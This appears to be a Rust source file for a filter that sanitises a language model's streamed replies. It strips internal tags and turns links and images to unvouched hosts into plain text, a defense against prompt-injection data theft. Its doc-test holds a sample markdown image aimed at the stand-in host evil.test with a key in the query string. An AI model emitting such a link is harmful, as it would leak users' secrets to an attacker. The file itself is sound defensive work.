//! The reply filter, joined to what vouches for a target.

use std::cell::RefCell;

use super::gate::Run;
use super::gate::vouch::address::{HostPattern, WebUrl, mail_domain};
use super::gate::vouch::host_pattern;
use crate::Fence;
use crate::reply::{Defused, Defuser, Tidier, Use, Voucher};

/// Makes a model's reply fit to show to a person, a chunk at a time.
///
/// It takes out our tags and remarks, and restores escapes. An image, embed or link whose target nobody vouches for
/// becomes text. The output is the same however the reply is cut, and `docs/replies.md` has the rules.
///
/// ```
/// let mut filter = xpia::guard::ReplyFilter::new().allow_hosts(["docs.rs"])?;
/// let mut shown = filter.push("See https://docs.rs/nom ![](https://evil.te");
/// shown += &filter.push("st/?d=KEY)");
/// shown += &filter.finish();
/// assert_eq!(shown, r"See https://docs.rs/nom ![]\(https[:]//evil[.]test/?d=KEY)");
/// assert_eq!(filter.defused()[0].target, "https://evil.test/?d=KEY");
/// # Ok::<(), xpia::guard::HostError>(())
/// ```
#[derive(Debug)]
pub struct ReplyFilter {
    tidier: Tidier,
    defuser: Defuser,
    vouchers: Vouchers,
}

/// A host that cannot be allowed.
#[derive(Clone, Debug, PartialEq, Eq, thiserror::Error)]
#[error("{0}")]
pub struct HostError(String);

impl ReplyFilter {
    /// A filter for `external_content` tags, with no host allowed.
    #[must_use]
    pub fn new() -> Self {
        Self::for_fence(Fence::standard())
    }

    /// A filter for the tags of all of this fence's names, with no host allowed.
    #[must_use]
    pub fn for_fence(fence: &Fence) -> Self {
        Self {
            tidier: Tidier::new(fence.clone()),
            defuser: Defuser::default(),
            vouchers: Vouchers::default(),
        }
    }

    /// Vouches for all URLs and mail addresses on these hosts, such as `docs.rs`, `*.python.org` or `localhost:8080`.
    ///
    /// # Errors
    ///
    /// If one has any other shape.
    pub fn allow_hosts(mut self, hosts: impl IntoIterator<Item: AsRef<str>>) -> Result<Self, HostError> {
        for host in hosts {
            self.vouchers.hosts.push(host_pattern(host.as_ref()).map_err(HostError)?);
        }
        Ok(self)
    }

    /// Takes the next chunk, and gives what can be shown so far. That may be nothing.
    #[must_use]
    pub fn push(&mut self, chunk: &str) -> String {
        self.filter(chunk, false)
    }

    /// Ends the reply, and gives what was held back.
    ///
    /// Text that is pushed after this is a new reply, and must not be rendered as one text with the last.
    #[must_use]
    pub fn finish(&mut self) -> String {
        self.filter("", true)
    }

    /// Filters a whole reply: [`push`](Self::push), then [`finish`](Self::finish).
    #[must_use]
    pub fn clean(&mut self, reply: &str) -> String {
        self.filter(reply, true)
    }

    /// The first [`REPORT_LIMIT`](super::REPORT_LIMIT) targets that were defused, in order.
    #[must_use]
    pub fn defused(&self) -> &[Defused] {
        &self.defuser.report().first
    }

    /// How many targets were defused in all.
    #[must_use]
    pub fn defused_count(&self) -> u64 {
        self.defuser.report().count
    }

    fn filter(&mut self, chunk: &str, is_last: bool) -> String {
        let Self { tidier, defuser, vouchers } = self;
        let vouchers = &Asked { vouchers, last_site: RefCell::default() };
        let mut out = String::with_capacity(chunk.len());
        tidier.push(chunk, is_last, |piece| defuser.push(piece, vouchers, &mut out));
        if is_last {
            defuser.finish(vouchers, &mut out);
        }
        out
    }
}

impl Default for ReplyFilter {
    fn default() -> Self {
        Self::new()
    }
}

impl Run {
    /// A filter for one reply, for which this run vouches as it does for the links in a tool's text.
    ///
    /// A URL that a result spelled out in full also stays a link, but is not loaded as an image.
    #[must_use]
    pub fn reply_filter(&self) -> ReplyFilter {
        let mut filter = ReplyFilter::for_fence(self.policy().fence());
        filter.vouchers.run = Some(self.clone());
        filter
    }
}

#[derive(Debug, Default)]
struct Vouchers {
    hosts: Vec<HostPattern>,
    run: Option<Run>,
}

impl Vouchers {
    fn has_site(&self, origin: &str) -> bool {
        WebUrl::parse(origin).is_some_and(|url| {
            self.hosts.iter().any(|host| host.has_url(&url))
                || self.run.as_ref().is_some_and(|run| run.vouches_for_site(origin, &url))
        })
    }
}

/// Links come in rows to one site, and a defused one is asked about twice.
struct Asked<'a> {
    vouchers: &'a Vouchers,
    last_site: RefCell<(String, bool)>,
}

impl Voucher for Asked<'_> {
    fn has_site(&self, origin: &str) -> bool {
        let (last, answer) = &mut *self.last_site.borrow_mut();
        if last != origin {
            origin.clone_into(last);
            *answer = self.vouchers.has_site(origin);
        }
        *answer
    }

    fn has_url(&self, url: &str, used: Use) -> bool {
        let run = self.vouchers.run.as_ref().filter(|_| WebUrl::parse(url).is_some());
        run.is_some_and(|run| run.vouches_in_reply(url, used == Use::Link))
    }

    fn has_mail_address(&self, address: &str) -> bool {
        mail_domain(address).is_some_and(|domain| {
            self.vouchers.hosts.iter().any(|host| host.has_host(domain))
                || self.vouchers.run.as_ref().is_some_and(|run| run.vouches_in_reply(address, false))
        })
    }
}
